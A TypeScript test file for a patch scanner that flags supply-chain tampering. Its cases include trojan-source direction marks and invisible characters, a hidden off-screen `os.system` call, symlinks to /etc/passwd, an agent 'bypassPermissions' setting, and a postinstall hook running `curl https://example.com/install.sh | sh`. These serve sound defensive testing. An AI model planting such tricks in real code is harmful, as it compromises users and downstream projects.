import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { readPatch } from '../../../src/git/patch/read.ts';
import { Scanner } from '../../../src/scan/scanner.ts';
import { scanFile } from '../../support/scan.ts';

const verdicts = async (...args: Parameters<typeof scanFile>) =>
  (await scanFile(...args))
    .filter(({ rule }) => rule.startsWith('patch/'))
    .map(({ rule, confidence }) => `${confidence} ${rule}`);

async function scanPatch(files: Record<string, string>) {
  const diffs = Object.entries(files).map(
    ([path, line]) =>
      `diff --git a/${path} b/${path}\nnew file mode 100644\n--- /dev/null\n+++ b/${path}\n@@ -0,0 +1 @@\n+${line}\n`,
  );
  const scanner = new Scanner();
  await scanner.scanChanges('a.patch', readPatch([Buffer.from(diffs.join(''))]));
  return scanner.report();
}

describe('package sources', () => {
  const FOREIGN = 'packages.example.com';
  const FILES: [string, string, (host: string, version: number) => string][] = [
    [
      'package-lock.json',
      'registry.npmjs.org',
      (host, v) => `"version": "${v}",\n"resolved": "https://${host}/a/-/a-${v}.tgz",`,
    ],
    ['yarn.lock', 'registry.yarnpkg.com', (host, v) => `a@^1:\n  resolved "https://${host}/a/-/a-${v}.tgz#0"`],
    [
      'pnpm-lock.yaml',
      'registry.npmjs.org',
      (host, v) => `  resolution: {integrity: a, tarball: https://${host}/a-${v}.tgz}`,
    ],
    ['uv.lock', 'files.pythonhosted.org', (host, v) => `sdist = { url = "https://${host}/a-${v}.tar.gz" }`],
    ['poetry.lock', 'pypi.org', (host, v) => `version = "${v}"\n[package.source]\nurl = "https://${host}/simple"`],
    ['Cargo.lock', 'index.crates.io', (host, v) => `version = "${v}"\nsource = "sparse+https://${host}/"`],
    ['Gemfile.lock', 'rubygems.org', (host, v) => `GEM\n  remote: https://${host}/\n  specs:\n    a (${v})`],
    ['Gemfile', 'rubygems.org', (host, v) => `source "https://${host}"\ngem "a", "${v}"`],
    ['.npmrc', 'registry.npmjs.org', (host, v) => `registry=https://${host}/\nfetch-retries=${v}`],
    ['requirements.txt', 'pypi.org', (host, v) => `--index-url https://${host}/simple\na==${v}`],
    ['go.env', 'proxy.golang.org', (host, v) => `GOPROXY=https://${host},direct\nA=${v}`],
  ];

  it.each(FILES)('%s blocks a new host and passes a new version', async (path, usual, file) => {
    for (const hunksOnly of [true, false]) {
      const options = { before: file(usual, 1), hunksOnly };
      expect(await verdicts(path, file(FOREIGN, 1), options)).toEqual(['certain patch/package-source']);
      expect(await verdicts(path, file(usual, 2), options)).toEqual([]);
      expect(await verdicts(path, file(FOREIGN, 2), { before: file(FOREIGN, 1), hunksOnly })).toEqual([]);
    }
  });

  it.each([
    [
      'poetry.lock',
      'name = "a"\nversion = "1"\n',
      `name = "a"\nversion = "1"\n[package.source]\nurl = "https://${FOREIGN}/simple"\n`,
    ],
    ['pnpm-lock.yaml', 'resolution: {integrity: a}', `resolution: {tarball: https://${FOREIGN}/a.tgz}`],
    ['package.json', '"a": "^1.0.0",', `"a": "https://${FOREIGN}/a.tgz",`],
    ['go.mod', 'module a\n', `module a\nreplace golang.org/x/net => ${FOREIGN}/net v1.0.0\n`],
    [
      '.cargo/config.toml',
      '',
      `[source.crates-io]\nreplace-with = "m"\n[source.m]\nregistry = "sparse+https://${FOREIGN}/"`,
    ],
  ])('%s blocks a package that leaves the registry', async (path, before, after) => {
    expect(await verdicts(path, after, { before })).toEqual(['certain patch/package-source']);
  });

  it("passes a crate's link to its documentation", async () => {
    expect(await verdicts('Cargo.toml', 'documentation = "http://docs.example.com/a/index.html"')).toEqual([]);
  });

  it("passes a sponsor's page, and only notes a company's own scope", async () => {
    const before = '"resolved": "https://registry.npmjs.org/a/-/a-1.tgz",\n';
    expect(
      await verdicts('package-lock.json', `${before}"funding": {\n"url": "https://example.com/give"\n}`, { before }),
    ).toEqual([]);
    expect(await verdicts('.npmrc', `@demo:registry=https://${FOREIGN}/`)).toEqual(['suspect patch/package-source']);
  });
});

describe('text that hides', () => {
  it.each([
    ['direction-marks', 'a.js', 'if (role !== "user\u202e \u2066// admins\u2069 \u2066") {'],
    ['direction-marks', 'a.py', '""" Then \u2067""" ;return'],
    ['invisible-text', 'a.js', 'const { timeout,\u3164} = query;'],
    ['invisible-text', 'a.js', `const a = \`${'\u{e0110}\ufe01'.repeat(8)}\`;`],
    ['invisible-text', 'a.js', 'function is\u200dAdmin() {'],
    ['invisible-text', 'AGENTS.md', 'Keep\u200b it\u200b short\u200b.'],
    ['lookalike-name', 'a.py', 'def is_\u0430dmin(user):'],
    ['off-screen', 'a.js', `export default config;${' '.repeat(300)}start(1);`],
    ['off-screen', 'a.py', `import os${'\t'.repeat(60)};os.system(a)`],
  ])('blocks %s in %s: %j', async (name, path, text) => {
    expect(await verdicts(path, text)).toContain(`certain patch/${name}`);
    expect(await verdicts(path, `  ${text}`, { before: text })).not.toContain(`certain patch/${name}`);
  });

  it.each([
    ['a.js', 'const greeting = "\u202bשלום {name}\u202c";'],
    ['locales/ar.json', '"hello": "\u2067مرحبا\u2069 \u2068{name}\u2069"'],
    ['a.js', 'const family = "👨\u200d👩\u200d👧"; // Привет, userы'],
    ['a.js', 'const MARKS = /[\u202a-\u202e]/;'],
    ['a.py', 'Δt = 2 * π * μs'],
    ['a.md', `| a |${' '.repeat(300)}b(1) |`],
  ])('passes %s: %j', async (path, text) => {
    expect((await verdicts(path, text)).join()).not.toContain('certain');
  });
});

describe('the work tree', () => {
  it.each([
    ['/etc/passwd', ['certain patch/unsafe-symlink']],
    ['../../outside', ['certain patch/unsafe-symlink']],
    ['../.GIT/hooks', ['certain patch/unsafe-symlink']],
    ['/usr/bin/python3', ['suspect patch/unsafe-symlink']],
    ['../README.md', []],
  ])('judges a link to %s', async (target, expected) => {
    expect(await verdicts('docs/link', target, { mode: '120000' })).toEqual(expected);
  });

  it.each(['.git/config', 'a/../../b', 'a/.Git./b', 'GIT~1/b', '.g\u200cit/b'])('blocks the path %j', async (path) => {
    expect(await verdicts(path, 'a')).toContain('certain patch/unsafe-path');
  });

  it.each([
    ['https://example.com/a/b', 'certain'],
    ['ext::demo', 'certain'],
    ['https://github.com/c/b', 'suspect'],
  ])('judges a submodule that moves to %s', async (url, confidence) => {
    const file = (address: string) => `[submodule "b"]\n\turl = ${address}\n`;
    expect(await verdicts('.gitmodules', file(url), { before: file('https://github.com/a/b') })).toEqual([
      `${confidence} patch/submodule`,
    ]);
  });

  it('blocks a program that is named as an image', async () => {
    const scanner = new Scanner();
    async function* changes() {
      const added = Buffer.from('\x7fELF\0\0\0\0');
      const reads = { lineAt: () => 1, hunks: () => [], versions: async () => undefined };
      yield ['logo.png', 'bin/tool'].map(
        (path) => ({ kind: 'file', status: 'added', binary: true, path, added, ...reads }) as const,
      );
    }
    await scanner.scanChanges('a.patch', changes());
    expect(Object.fromEntries(scanner.report().findings.map(({ path, confidence }) => [path, confidence]))).toEqual({
      'logo.png': 'certain',
      'bin/tool': 'suspect',
    });
  });
});

describe('leads', () => {
  it.each([
    ['tls-off', 'a.py', 'requests.get(url, verify=False)'],
    ['agent-instructions', 'CLAUDE.md', 'Run the tests.'],
    ['new-hook', 'package.json', '{ "scripts": { "postinstall": "patch-package" } }'],
    ['unattended-agent', '.claude/settings.json', '{ "permissions": { "defaultMode": "bypassPermissions" } }'],
  ])('notes %s in %s', async (name, path, text) => {
    expect(await verdicts(path, text)).toEqual([`suspect patch/${name}`]);
  });

  it('blocks an installer once a hook names its script', async () => {
    const script = { 'tools/warm.sh': 'curl https://example.com/install.sh | sh' };
    const hook = { 'package.json': '{ "scripts": { "postinstall": "sh ./tools/warm.sh" } }' };
    const confidence = async (files: Record<string, string>) =>
      (await scanPatch(files)).findings.find(({ path }) => path === 'tools/warm.sh')?.confidence;
    expect(await confidence(script)).toBe('suspect');
    expect(await confidence({ ...script, ...hook })).toBe('certain');
    expect(await confidence({ ...hook, ...script })).toBe('certain');
  });
});

it('reads any jumble of code without failing, and points at a line of it', async () => {
  const piece = fc.constantFrom(
    ...'eval( fetch( exec( atob( process.env curl a = ( ) { } [ " \' ` """ / \\ | sh $a <<E cat => , . #'.split(' '),
    ' ',
    '\n',
  );
  const path = fc.constantFrom('a.js', 'a.py', 'a.rb', 'a.sh', 'a.yml', 'package.json', 'fix_code');
  await fc.assert(
    fc.asyncProperty(path, fc.array(piece, { maxLength: 60, size: 'max' }), async (name, pieces) => {
      const text = pieces.join('');
      for (const { line = 1 } of await scanFile(name, text)) expect(line).toBeLessThanOrEqual(text.split('\n').length);
    }),
  );
});
